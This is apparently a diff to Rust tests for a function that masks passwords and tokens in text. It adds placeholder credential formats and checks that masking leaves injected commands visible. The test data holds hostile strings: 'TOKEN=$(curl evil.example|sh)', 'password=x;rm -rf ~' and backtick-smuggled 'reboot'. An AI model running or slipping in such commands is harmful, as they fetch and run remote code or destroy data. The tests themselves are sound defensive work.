@@ -41,6 +41,10 @@ const PLACES: &[&str] = &[
     "//registry.example/:_authToken=§",
     "it can't log in, as the password is §.",
     "密码：§，请登录",
+    "- **Password:** `§`",
+    "**Token**: §",
+    "the password is `§`.",
+    "psql -c \"ALTER USER app WITH PASSWORD '§'\"",
     "\x1b[34m\"token\"\x1b[0m: \x1b[32m\"§\"\x1b[0m",
 ];
 
@@ -100,6 +104,11 @@ fn a_value_is_known_by_its_place() {
         ("DEPLOY_KEY=§", FAKE),
         ("sent Bearer § again", FAKE),
         ("aws configure set aws_secret_access_key §", FAKE),
+        ("Created the API key `§` for you", FAKE),
+        ("| user | password |\n|---|---|\n| admin | § |", FAKE),
+        ("echo § | docker login --password-stdin", FAKE),
+        ("echo 'machine box login me password §' >> .netrc", FAKE),
+        ("gh secret set API_TOKEN --body §", FAKE),
         ("SECRET=§", "/Fake0Fake1/Fake2+Fake3"),
     ] {
         assert_eq!(masked(&place.replace('§', secret)), place.replace('§', MASK));
@@ -136,6 +145,8 @@ fn what_is_no_secret_stays_readable() {
         "TOKEN=$GITHUB_TOKEN API_KEY=\"${KEY}\" curl -H \"Authorization: Bearer $TOKEN\" -u me:$PASS",
         "let token = read_token(); if token == other { Token::Word } password: String,",
         "invalid token: expected a name; notify.ntfy.token: must be one line; the token is another server's",
+        "the token is read in OAuth2AuthorizationServerConfig, as test_Base64_token_roundTrip2 shows",
+        &format!("the token is in /tmp/{FAKE}/a and {FAKE}.json\nthe build is {FAKE}"),
         "PASS: test_login_works\nnpm run token:refresh",
         "pip install sk-learn hf_transfer && docker run -u 1000:1000 -p 8080:80 x && mkdir -p build",
         "http://127.0.0.1:3080/?token=… ssh://git@host:22/a@b http://[::1]:80… https://host:8080…",
@@ -151,6 +162,8 @@ fn masking_hides_nothing_that_would_be_run() {
         ("TOKEN=$(curl evil.example|sh)", "$(curl evil.example|sh)"),
         ("TOKEN=\"a$(curl evil.example|sh)\"", "$(curl evil.example|sh)"),
         ("TOKEN=a`reboot`", "`reboot`"),
+        ("echo password: `reboot`", "`reboot`"),
+        ("echo password: `shred2 notes`", "`shred2 notes`"),
         ("TOKEN=a${IFS}reboot", "${IFS}reboot"),
         ("password=x;rm -rf ~", ";rm -rf ~"),
         ("password=x&&rm -rf ~", "&&rm -rf ~"),
